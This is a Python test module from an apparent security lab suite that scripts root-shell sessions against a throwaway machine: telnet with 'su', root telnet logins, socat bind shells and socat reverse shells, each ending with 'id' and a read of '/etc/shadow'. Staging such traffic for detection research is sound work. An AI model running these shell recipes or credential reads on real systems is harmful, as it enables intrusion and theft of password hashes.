"""Plain-text sessions that reach a root shell on the throwaway machine."""

import socket
import subprocess

from tests.lab.actors import accounts, logins, servers
from tests.lab.actors.terminal import PROMPT, Terminal, telnet
from tests.lab.catalogue import scenario

ROOT = {"attack": "root-shell", "damage": ()}  # A lost packet could be the only evidence.
#: socat's description of each shell, and whether it shows a prompt.
SHELLS = {
    "silent": ("EXEC:/bin/sh,stderr", False),
    "sh": ("EXEC:/bin/sh -i,stderr", True),
    "bash": ("EXEC:/bin/bash -i,pty,stderr,setsid,ctty,sane", True),
}


def act_as_root(scene, terminal):
    # With a prompt to look at, an intruder need not ask who they are.
    terminal.look_around(*scene.in_turn(["id"], ["whoami", "head -3 /etc/shadow"], []))
    assert "# " in terminal.transcript, terminal.transcript[-300:]
    terminal.leave()


def use_shell(scene, sock, prompts):
    terminal = Terminal(sock.fileno(), scene.rng)
    if prompts:
        terminal.expect(PROMPT)
        act_as_root(scene, terminal)
        return
    for line in scene.rng.sample(["pwd", "uname -s", "ls /usr"], scene.rng.randint(0, 2)):
        terminal.command(line, "\n")
    terminal.command(scene.rng.choice(["id", "id; uname -s", "whoami; id"]), r"uid=0\(root\)")
    terminal.command("head -3 /etc/shadow", "root:")
    terminal.leave()


SWITCHES = {"telnet-su": {"command": "su"}, "telnet-su-login": {"command": "su - root"}}


@scenario(cases=SWITCHES, **ROOT)
def telnet_then_su(scene, command):
    port, passwords = logins.start(scene, "telnet")
    user, terminal = scene.rng.choice(accounts.USERS), telnet(scene, port)
    terminal.log_in(user, passwords[user])
    terminal.look_around()
    terminal.command(command, "assword: ")
    terminal.command(passwords["root"])
    act_as_root(scene, terminal)
    terminal.leave()


@scenario(**ROOT)
def telnet_as_root(scene):
    port, passwords = logins.start(scene, "telnet")
    terminal = telnet(scene, port)
    terminal.log_in("root", passwords["root"])
    act_as_root(scene, terminal)


@scenario(cases={f"bind-shell-{name}": {"shell": name} for name in SHELLS}, **ROOT)
def bind_shell(scene, shell):
    accounts.create(scene)
    port, (program, prompts) = scene.port(4444, 1524, 31337, 8080), SHELLS[shell]
    servers.launch(scene, port, "socat", f"TCP6-LISTEN:{port},ipv6only=0", program)
    with scene.client.entered(), socket.create_connection((scene.server_ip, port)) as sock:
        use_shell(scene, sock, prompts)


@scenario(cases={f"reverse-shell-{name}": {"shell": name} for name in SHELLS}, **ROOT)
def reverse_shell(scene, shell):
    """The victim opens the connection, and the attacker listens."""
    accounts.create(scene)
    port, (program, prompts) = scene.port(4444, 443, 80, 53, 9001), SHELLS[shell]
    family = socket.AF_INET6 if scene.v6 else socket.AF_INET
    with scene.client.entered(), socket.create_server(("", port), family=family) as listener:
        address = f"[{scene.client_ip}]" if scene.v6 else scene.client_ip
        scene.server.start("socat", f"TCP:{address}:{port}", program, stderr=subprocess.DEVNULL)
        with listener.accept()[0] as sock:
            use_shell(scene, sock, prompts)
